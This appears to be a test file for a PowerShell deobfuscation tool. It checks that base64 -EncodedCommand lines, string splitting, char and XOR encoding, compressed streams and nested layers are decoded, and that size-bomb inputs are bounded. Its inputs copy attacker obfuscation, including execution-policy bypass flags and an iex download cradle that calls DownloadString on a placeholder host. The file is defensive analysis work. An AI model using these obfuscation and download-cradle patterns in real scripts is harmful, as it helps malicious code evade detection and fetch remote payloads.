import { deflateRawSync, gzipSync } from 'node:zlib';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { reveal } from './reveal';
import { tokenise } from './tokens';

const wide = (text) => Buffer.from(text, 'utf16le').toString('base64');
const narrow = (text) => Buffer.from(text).toString('base64');
const code = (input) => reveal(input).deobfuscated_code;

test.each(['-e', '-ec', '-en', '-enc', '-EncodedCommand', '/ENC', '–enco'])(
  '%s is decoded',
  (name) => {
    const line = `"C:\\Program Files\\pwsh.exe" -ep bypass -nop ${name} ${wide('Get-Date')} -w 1`;
    expect(reveal(line)).toMatchObject({
      deobfuscated_code: 'Get-Date',
      techniques: ['ENCODED_COMMAND'],
    });
  },
);

test.each([
  ["echo ('a'+\"b\" + 'c')", "echo 'abc'"],
  ['I`n`voke-We`bRequest $u`rl', 'Invoke-WebRequest $url'],
  ['[char]104+[char]0x69', "'hi'"],
  ["[char[]](104,105) -join ''", "'hi'"],
  ['-join ((109,108) | % {[char]($_ -bxor 5)})', "'hi'"],
  ["('68,69'.Split(',') | ForEach-Object { [char][Convert]::ToInt16($_,16) }) -join ''", "'hi'"],
  ["&(\"{1}{0}\" -f 'ami','who')", 'whoami'],
  ["$w.('Down'+'load')('u')", "$w.Download('u')"],
  ['$w."Dow`nload"(1)', '$w.Download(1)'],
  ["echo ('hXi'.Replace('X','') -replace 'H','w')", "echo 'wi'"],
  ["$a='who';$b='ami';iex ($a+$b)", "$a='who';$b='ami';whoami"],
  ["'who'+'ami' | IEX", 'whoami'],
  ["$w.Get('a'+'b', 2)", "$w.Get('ab', 2)"],
  ["powershell -nop -c \"iex ('who'+'ami')\"", 'whoami'],
  [`cmd /c p^ower^shell -e^nc ${wide('whoami')}`, 'whoami'],
  [`a; powershell -enc ${wide('whoami')}; b`, 'a; powershell -Command { whoami }; b'],
])('%s reads %s', (input, expected) => {
  expect(code(input)).toBe(expected);
});

test.each([
  'powershell.exe -ExecutionPolicy Unrestricted -File "a b.ps1"',
  "$a='x';$a=Read-Host;echo ($a+'y')",
  "'a'+'b'*3",
  "'a'+'b'.Unknown()",
  '"$name" + \'x\'',
  "'aaa' -replace '(a+)+$','b'",
  "echo '[char]65+[char]66'",
])('%s is left alone', (input) => {
  expect(reveal(input)).toMatchObject({ deobfuscated_code: input, obfuscation_level: 0 });
});

test('layers are peeled in turn, and names and strings are listed', () => {
  const inner = "(New-Object Net.WebClient).DownloadString('https://'+'a.example/x')";
  const middle = `iex ([System.Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('${narrow(inner)}')))`;
  expect(reveal(`powershell -enc ${wide(`powershell -e ${wide(middle)}`)}`)).toMatchObject({
    deobfuscated_code: "(New-Object Net.WebClient).DownloadString('https://a.example/x')",
    identities: ['New-Object', 'Net.WebClient', 'DownloadString'],
    strings: ['https://a.example/x'],
    techniques: ['ENCODED_COMMAND', 'BASE64', 'INDIRECT_CALL', 'CONCATENATION'],
  });
});

test.each([
  ['Gzip', gzipSync],
  ['Deflate', deflateRawSync],
])('a %s stream is expanded, unless it is too large', (name, compress) => {
  const carrying = (text) =>
    `New-Object IO.Compression.${name}Stream([Convert]::FromBase64String('${compress(text).toString('base64')}'))`;
  expect(code(carrying("echo ('a long enough '+'secret')"))).toMatch(
    /\necho 'a long enough secret'$/,
  );
  const huge = carrying('a'.repeat(2_000_000));
  expect(code(huge)).toBe(huge);
});

test('a script that would grow or nest without end is given back within the limit', () => {
  const doubling = Array.from({ length: 60 }, (_, n) => `$v${n + 1}=$v${n}+$v${n}`).join(';');
  const lists = Array.from({ length: 60 }, (_, n) => `$v${n + 1}=$v${n},$v${n}`).join(';');
  for (const input of [
    `$v0='ab';${doubling}`,
    `$v0='ab';${lists}`,
    `'a'${".Replace('a','aaaaaaaaaa')".repeat(50)}`,
    '('.repeat(100_000),
    '[char]'.repeat(16_000),
    `${'1,'.repeat(49_000)}$x`,
    `'${' '.repeat(99_000)}`,
    `powershell${' '.repeat(99_000)}x`,
  ]) {
    expect(code(input).length).toBeLessThanOrEqual(1_000_000);
  }
});

test('any text splits into tokens that give it back, and is revealed without a fault', () => {
  const pieces = fc.constantFrom(
    ...'\'"`()[]{}+,.|&$;#\n 1a'.split(''),
    '-f',
    '-join',
    '[char]',
    'iex',
    '$_',
    '%',
    '::',
    '[string]::Join',
  );
  fc.assert(
    fc.property(fc.array(pieces, { maxLength: 30 }), (parts) => {
      const script = parts.join('');
      expect(
        tokenise(script)
          .map(({ text }) => text)
          .join(''),
      ).toBe(script);
      expect(reveal(script).original_code).toBe(script);
    }),
    { seed: 1, numRuns: 1000 },
  );
});
